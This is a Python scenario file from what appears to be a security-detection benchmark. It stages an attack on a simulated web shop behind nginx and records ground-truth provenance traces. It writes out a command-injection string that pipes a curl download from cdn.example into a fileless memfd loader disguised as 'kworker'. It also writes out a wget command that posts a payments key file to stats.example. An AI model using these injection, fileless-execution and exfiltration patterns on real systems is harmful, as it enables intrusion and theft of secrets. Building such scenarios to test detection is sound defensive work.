"""A command injected through nginx pipes a download into a memfd and runs it. The program sends a key away."""

from pathlib import Path

from bench.stories.guest.daemons import start_cron
from bench.stories.guest.machine import put
from bench.stories.guest.shop import PORT
from bench.stories.guest.stage import Stage
from bench.stories.guest.web import SERVER, Site
from bench.stories.truth import Role, Step, Trace, Truth, chain, connection, file, process

KEY = "/etc/shop/payments.key"
LOADER = (
    "import os, sys; memory = os.memfd_create('kworker'); os.write(memory, sys.stdin.buffer.read());"
    f"os.execve(memory, ['wget', '-qO-', '--post-file', '{KEY}', 'http://stats.example/'], {{}})"
)
INJECTION = f'1 /dev/null; curl -s http://cdn.example/agent | python3 -ISc "{LOADER}" #'


def play(stage: Stage) -> Truth:
    site = Site(stage, "web1")
    start_cron(stage, "web1")
    site.start_behind_nginx()
    put(KEY, "not-a-real-key\n", 0o600, "www-data")
    stage.world.files["agent"] = Path("/usr/bin/busybox").read_bytes()
    source, drop = stage.world.name("cdn", stage.address()), stage.world.name("stats", stage.address())
    intruder = stage.address()

    with stage.recording("web1"):
        site.await_visits(250, 400)
        attack = site.request(intruder, "GET", "/status.page", INJECTION)
        stage.world.await_requests(drop)
        site.await_visits(30, 60)

    roles = {
        "attack": attack.connection,
        "nginx": process("nginx"),
        "relayed": connection("127.0.0.1", PORT, attack.peer_port),
        "request": connection("127.0.0.1", attack.peer_port, PORT),
        "server": SERVER,
        "shell": process("dash", "*memfd_create*"),
        "download": connection(source),
        "curl": process("curl"),
        "loader": process("python3*", "*memfd_create*"),
        "memory": Role("memory"),
        "agent": Role("process", command="wget *--post-file*"),
        "key": file(KEY),
        "drop": connection(drop),
    }
    intrusion = [
        *chain("attack", "nginx", "relayed", "request", "server", "shell", "curl", "loader", "memory", "agent", "drop"),
        *chain("shell", "loader", "agent"),
    ]
    inputs = [Step("download", "curl"), Step("key", "agent")]
    return Truth(
        roles,
        [
            Trace("backward", f"ip:{drop}", [*intrusion, *inputs], entry=("attack",), fallback="agent"),
            Trace("forward", f"ip:{intruder}", intrusion, fallback="shell", cleans_up=True),
        ],
    )
